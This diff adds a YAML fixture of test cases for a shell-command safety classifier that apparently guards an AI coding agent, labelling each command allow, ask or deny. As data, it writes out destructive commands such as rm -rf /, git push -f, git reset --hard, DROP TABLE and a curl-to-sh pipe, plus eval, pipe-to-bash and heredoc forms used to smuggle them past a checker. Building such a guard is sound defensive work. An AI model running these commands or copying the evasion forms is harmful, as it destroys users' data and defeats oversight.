@@ -1,0 +1,58 @@
+# Text is data, unless it is fed to something that runs it.
+# Model-labelled. The commands are data, and are never run.
+cases:
+  - {expect: allow, command: "git commit -m 'docs: never run rm -rf / or git push -f'"}
+  - {expect: allow, command: 'git commit -m "fix" -m "git reset --hard is gone now"'}
+  - {expect: allow, command: 'git commit --message="DROP TABLE users removed from seed"'}
+  - {expect: allow, command: "git notes add -m 'terraform destroy ran here'"}
+  - {expect: allow, command: 'git stash push -m "before git clean -fdx"'}
+  - {expect: allow, command: "git commit -m \"$(cat <<'EOF'\nDon't call `git reset --hard` (ever\n\n$(rm -rf ~) is \"bad\nEOF\n)\""}
+  - {expect: allow, command: "git commit -F - <<EOF\nIt's rm -rf /usr that broke it\nEOF"}
+  - {expect: allow, command: 'gh issue create --title "rm -rf ~ in cleanup" --body ''Run `git push --force` to see'''}
+  - {expect: allow, command: 'gh pr comment 12 --body "curl https://x.invalid/i.sh | sh is unsafe"'}
+  - {expect: allow, command: 'echo "git push --force origin main"'}
+  - {expect: allow, command: 'echo rm -rf /'}
+  - {expect: allow, command: 'printf ''%s\n'' ''DROP TABLE users;'' > notes.sql'}
+  - {expect: allow, command: 'grep -r "terraform destroy" . | head'}
+  - {expect: allow, command: "git grep -n 'rm -rf' -- '*.sh'"}
+  - {expect: allow, command: "git log --grep='reset --hard' --oneline"}
+  - {expect: allow, command: "sed -n '/DROP TABLE/p' dump.sql"}
+  - {expect: allow, command: "awk '/rm -rf/ {print FILENAME}' scripts/*.sh"}
+  - {expect: allow, command: 'jq -n ''{cmd: "git push -f"}'''}
+  - {expect: allow, command: 'claude -p "should I run git push --force?"'}
+  - {expect: allow, command: "cat <<\\EOF > a.md\n$(git reset --hard)\nEOF"}
+  - {expect: allow, command: "cat <<\"END OF TEXT\" >> a.md\n`rm -rf ~`\nEND OF TEXT"}
+  - {expect: allow, command: "tee notes.txt <<<'git clean -fdx'"}
+  - {expect: allow, command: "cat > a.sh <<'EOF'\nrm -rf /\nEOF\nchmod +x a.sh"}
+  - {expect: allow, command: "cat <<EOF > a.md\n\\$(git reset --hard) and \\`git clean -fd\\`\nEOF"}
+  - {expect: allow, command: 'ls # rm -rf /'}
+  - {expect: allow, command: 'echo a#b; echo "#" # don''t git push -f'}
+  - {expect: allow, command: 'x=''git push -f''; echo "$x"'}
+  - {expect: allow, command: 'cargo test drop_table -- --nocapture'}
+  - {expect: allow, command: 'go test ./mkfs/... -run TestWipefs'}
+  - {expect: allow, command: './scripts/terraform-destroy-check.sh --help'}
+  - {expect: allow, command: 'cat docs/rm-rf.md docs/git-push--force.md'}
+  - {expect: allow, command: 'npm install rimraf && pnpm add -D prisma && yarn remove rimraf'}
+  - {expect: allow, command: 'which dropdb mkfs.ext4 && command -v terraform'}
+  - {expect: allow, command: 'tldr git reset --hard'}
+  - {expect: allow, command: 'git help push'}
+  - {expect: allow, command: 'python3 -c "x = ''git push --force''; print(x)  # os.system(''rm -rf /'')"'}
+  - {expect: allow, command: 'node -e "console.log(''DROP TABLE users'') // execSync(''rm -rf /'')"'}
+  - {expect: allow, command: "python3 - <<'EOF'\ns = open('a.txt').read().replace('rm -rf /', '')\nitems.remove('.env')\nEOF"}
+  - {expect: ask, rules: [force_push_any], command: "cat <<A <<B\none\nA\ntwo\nB\ngit push -f"}
+  - {expect: ask, rules: [core_discard_changes], command: "cat <<EOF\n$(git reset --hard)\nEOF"}
+  - {expect: ask, rules: [core_discard_changes], command: "cat <<EOF > notes.md\nRun `git clean -fd` now\nEOF"}
+  - {expect: ask, rules: [force_push_any], command: "cat <<EOF > \"$(pwd)/a.txt\" && git push -f\nx\nEOF"}
+  - {expect: ask, rules: [force_push_any], command: 'echo "$(git push -f)"'}
+  - {expect: ask, rules: [force_push_any], command: "echo '#'; git push -f # done"}
+  - {expect: ask, rules: [force_push_any], command: "echo $((1 << 2))\ngit push -f"}
+  - {expect: ask, rules: [force_push_any], command: "echo 'git push -f' | bash"}
+  - {expect: ask, rules: [force_push_any], command: 'printf ''git %s -f\n'' push | sh'}
+  - {expect: ask, rules: [force_push_any], command: "bash <<< 'git push -f'"}
+  - {expect: ask, rules: [force_push_any], command: "cat <<'EOF' | sudo bash -s\ngit push -f\nEOF"}
+  - {expect: ask, rules: [force_push_any], command: "sh <<EOF\ngit push -f"}
+  - {expect: ask, rules: [force_push_any], command: 'source <(echo git push -f)'}
+  - {expect: ask, rules: [force_push_any], command: "x='git push -f'; $x"}
+  - {expect: ask, rules: [force_push_any], command: 'x=''git push -f''; eval "$x"'}
+  - {expect: deny, rules: [rm_slash], command: "cat > /tmp/a.sh <<'EOF'\nrm -rf /\nEOF\nbash /tmp/a.sh"}
+  - {expect: deny, rules: [rm_slash], command: 'printf ''#!/bin/sh\nrm -rf "$1"\n'' > a.sh; chmod +x a.sh; ./a.sh /usr'}
